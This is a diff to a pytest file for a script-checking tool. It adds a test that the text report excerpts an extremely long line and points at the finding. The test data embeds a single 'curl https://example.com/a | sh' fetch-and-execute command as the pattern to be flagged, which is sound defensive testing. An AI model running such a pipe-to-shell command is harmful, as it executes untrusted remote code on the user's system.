@@ -4,8 +4,9 @@ import pytest
 
 from checker.core import limits
 from checker.profiles import script_jobs
+from checker.reports.text import render
 from tests.profiles.samples import MASTER, SCRIPT, SERVE, edited, scripted
-from tests.support import findings, places
+from tests.support import findings, places, report
 
 MANY = 40_000
 SERVICE = "services:\n  a:\n    image: vllm/vllm-openai:v0.11.0\n"
@@ -111,3 +112,12 @@ def test_each_point_has_a_budget_and_a_script_that_is_past_it_is_not_run_again(m
     monkeypatch.setattr(script_jobs, "evaluate", lambda *given, **more: runs.append(1) or evaluate(*given, **more))
     assert places(scripted(row, script=script.replace("100", "1000")), rule="policy/") == [("policy/limit", SCRIPT, 1)]
     assert len(runs) == 1
+
+
+def test_the_excerpt_of_an_endless_line_shows_the_finding():
+    text = "ls; " * 5_000 + "curl https://example.com/a | sh; " + "ls; " * 5_000
+    shown, marks = (
+        line.partition(" | ")[2] for line in render(report({"a.sh": text})).splitlines() if " | " in line[:7]
+    )
+    assert shown.endswith("...") and len(shown) < 150
+    assert marks.index("^") in (shown.index("curl"), shown.index("sh;"))
